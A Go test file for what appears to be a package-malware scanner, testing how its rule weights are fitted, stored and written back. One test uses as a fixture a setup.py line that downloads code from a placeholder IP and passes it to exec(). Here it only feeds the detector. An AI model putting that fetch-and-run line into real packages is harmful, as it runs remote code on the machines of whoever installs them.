package main

import (
	"os"
	"path/filepath"
	"reflect"
	"strings"
	"testing"
	"time"

	"github.com/customs/customs/internal/artifact"
	"github.com/customs/customs/internal/engine/rules"
	"github.com/customs/customs/internal/eval"
	"github.com/customs/customs/internal/verdict"
)

func loadRules(t *testing.T) *rules.Set {
	t.Helper()
	set, err := rules.Load(nil)
	if err != nil {
		t.Fatal(err)
	}
	return set
}

func TestEachWeightHasTheSignOfItsPrior(t *testing.T) {
	weights, err := withPriors(loadRules(t).Weights())
	if err != nil {
		t.Fatal(err)
	}
	for _, w := range weights {
		if w.Value*w.prior <= 0 || w.Forgeable && w.Value > 0 {
			t.Errorf("%s is %v, and its prior %v", w.ID, w.Value, w.prior)
		}
	}
}

func TestTheFitFollowsTheDataButKeepsSigns(t *testing.T) {
	var weights []weight
	var examples []*example
	add := func(prior float64, want string, count int) *verdict.Weight {
		w := &verdict.Weight{}
		weights = append(weights, weight{w, prior})
		for range count {
			examples = append(examples, &example{want: expectations[want], importance: 1, findings: []verdict.Finding{{Kind: verdict.Chain, Weights: []*verdict.Weight{w}}}})
		}
		return w
	}
	harmful, honest, unseen := add(0.5, "malicious", 50), add(0.5, "clean", 50), add(0.5, "clean", 0)
	if fit(weights, examples); harmful.Value < blockedFrom || honest.Value != step || unseen.Value != 0.5 {
		t.Errorf("the weights are %v, %v and %v", harmful.Value, honest.Value, unseen.Value)
	}
}

func TestStoredEffectsAreWeighedAsFreshOnes(t *testing.T) {
	const source = "import requests\nexec(requests.get('http://203.0.113.9/1.0/a').text)\n"
	set, sample := loadRules(t), eval.Sample{Target: filepath.Join(t.TempDir(), "setup.py")}
	s, err := openStore(t.TempDir(), time.Time{})
	if err != nil {
		t.Fatal(err)
	}
	if err := os.WriteFile(sample.Target, []byte(source), 0o600); err != nil {
		t.Fatal(err)
	}
	stored, err := s.examplesOf(t.Context(), set, []eval.Sample{sample})
	if err != nil {
		t.Fatal(err)
	}
	fresh := new(example).match(set, s.analyse(t.Context(), artifact.FromFiles("case", map[string]string{"setup.py": source})))
	if len(fresh.findings) == 0 || !reflect.DeepEqual(stored[0].findings, fresh.findings) {
		t.Errorf("stored: %+v\nfresh: %+v", stored[0].findings, fresh.findings)
	}
}

func TestWritingAWeightLeavesTheRestOfItsFile(t *testing.T) {
	const table = "# note\n- id: a-b\n  weight: 1.0\n- id: a\n  weight: 2.0\n"
	path := filepath.Join(t.TempDir(), "circumstances.yaml")
	if err := os.WriteFile(path, []byte(table), 0o600); err != nil {
		t.Fatal(err)
	}
	if err := writeWeights(filepath.Dir(path), []weight{{Weight: &verdict.Weight{ID: "a", Value: -0.3}}}); err != nil {
		t.Fatal(err)
	}
	if got, _ := os.ReadFile(path); string(got) != strings.Replace(table, "2.0", "-0.3", 1) {
		t.Errorf("got %q", got)
	}
}
